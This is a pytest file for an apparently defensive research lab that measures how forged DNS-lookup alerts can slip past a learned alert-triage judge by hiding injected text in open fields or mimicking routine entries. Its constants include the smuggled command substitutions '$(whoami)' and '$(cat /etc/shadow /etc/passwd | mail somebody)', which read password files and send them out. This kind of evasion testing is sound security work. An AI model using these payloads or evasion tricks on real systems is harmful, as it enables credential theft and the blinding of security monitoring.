import json
import random
from datetime import UTC, datetime, timedelta

import pytest

from demur.core.case import Origin, Precedent
from demur.judges.routine import RoutineJudge, Routines
from demur.kinds.alerts.reading.reader import Reader
from demur.lab.mimicry import Mimic
from demur.lab.spellings import respellings

START = datetime(2026, 10, 1, tzinfo=UTC)
READER = Reader()


def alert(number, name, host="dns-01"):
    time = START + timedelta(minutes=20 * number)
    return {
        "id": f"{number}.1",
        "timestamp": time.isoformat(),
        "rule": {"id": "100200", "level": 5, "description": "Lookup refused"},
        "agent": {"name": host},
        "manager": {"name": "wazuh-01"},
        "full_log": f"{time:%b %d %H:%M:%S} {host} named[{1000 + number}]: lookup of {name} refused",
        "data": {"query": name},
    }


def names(count):
    draws = random.Random(0)
    return ["".join(draws.choices("abcdeghiklmnoprstu", k=12)) + ".com" for _ in range(count)]


OPEN = [alert(number, name) for number, name in enumerate(names(60))]
CLOSED = [alert(number, names(3)[number % 3]) for number in range(60)]
SHORT, LONG = "$(whoami)", "$(cat /etc/shadow /etc/passwd | mail somebody)"


@pytest.fixture
def attacked(lab, tmp_path):
    def attacked(history, *attacks):
        for name, label, records in ("history", "benign", history), ("cases", "malicious", attacks):
            lines = (json.dumps({"label": label, "record": each}) + "\n" for each in records)
            (tmp_path / f"{name}.jsonl").write_text("".join(lines))
        files = ("--history", tmp_path / "history.jsonl", "--cases", tmp_path / "cases.jsonl")
        return lab("attack", *files, "--budget", 6)

    return attacked


def freed(results, name):
    return tuple(results["metrics"][name][part] for part in ("count", "total"))


def test_an_open_slot_carries_a_short_text_and_not_a_long_one(attacked):
    results = attacked(OPEN, alert(100, SHORT), alert(101, LONG))
    assert freed(results, "freed_by_hiding_in_open_slots") == (1, 2)
    assert freed(results, "freed_by_hiding_in_masked_places") == (0, 2)
    assert freed(results, "freed_by_reordering_routine_words_as_insider") == (0, 2)
    assert freed(results, "firmly_held_freed_by_adding_routine_text")[0] == 0
    assert freed(results, "routine_held_freed_by_adding_routine_text") == (0, 2)
    assert freed(results, "precedent_held_freed_by_adding_routine_text") == (0, 0)
    characters, _ = results["tables"][1]["rows"]["100200: data.query (open slots)"]
    assert len("whoami") <= int(characters) <= 12


def test_a_closed_list_carries_nothing(attacked):
    results = attacked(CLOSED, alert(100, SHORT))
    assert freed(results, "freed_by_mimicry_as_insider") == (0, 1)
    assert freed(results, "firmly_held_freed_by_adding_routine_text") == (0, 1)


def test_a_strange_host_gives_the_forgery_away(attacked):
    results = attacked(OPEN, alert(100, SHORT, host="laptop"))
    assert freed(results, "freed_by_mimicry") == (0, 1)
    assert freed(results, "freed_by_mimicry_as_insider") == (1, 1)


def test_a_forgery_keeps_the_system_fields_and_changes_every_copy():
    benign, attack = [READER.case(each) for each in OPEN], READER.case(alert(100, SHORT))
    mimic = Mimic(RoutineJudge(Routines.learn(Precedent(each, False) for each in benign)), benign)
    forged = next(mimic.schemes()["hiding_in_open_slots"](attack, random.Random(0)))
    values = {item.id: item.value for item in forged.evidence}
    assert mimic.telling_text(attack)[1] == "whoami"
    assert values["data.query"] not in names(60)
    assert f"lookup of {values['data.query']} refused" in values["full_log"]
    assert {item for item in attack.evidence if item.origin is Origin.SYSTEM} <= set(forged.evidence)


def test_a_respelling_keeps_the_ending_and_can_be_read_back():
    spelled = [each for name, each in respellings("id", "0123456789.tmp") if name == "hex"]
    assert spelled == ["0123454696.tmp", "4696.tmp"]
    assert bytes.fromhex("4696"[::-1]) == b"id"


def test_a_few_very_long_names_do_not_make_room_for_a_long_text():
    usual = [*names(200), *(letter * 60 + ".com" for letter in "abc")]
    benign = [READER.case(alert(number, name)) for number, name in enumerate(usual)]
    mimic = Mimic(RoutineJudge(Routines.learn(Precedent(each, False) for each in benign)), benign)
    assert max(each.room for each in mimic.hideouts(benign)) <= 1.5 * len(usual[0])
